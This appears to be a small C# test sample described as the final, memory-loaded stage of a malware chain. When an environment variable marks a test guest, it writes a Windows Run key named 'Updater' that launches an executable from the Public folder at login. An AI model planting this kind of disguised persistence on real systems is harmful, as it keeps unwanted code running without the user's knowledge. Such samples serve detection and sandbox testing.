// The last stage of a chain, which is only ever loaded from memory. It sets a Run key.
using System;
using Microsoft.Win32;

public static class Stage
{
    public static void Main()
    {
        if (Environment.GetEnvironmentVariable("SAMPLE_IN_TEST_GUEST") == "1")
            Registry.SetValue(@"HKEY_CURRENT_USER\Software\Microsoft\Windows\CurrentVersion\Run", "Updater",
                              @"C:\users\Public\updater.exe");
    }
}
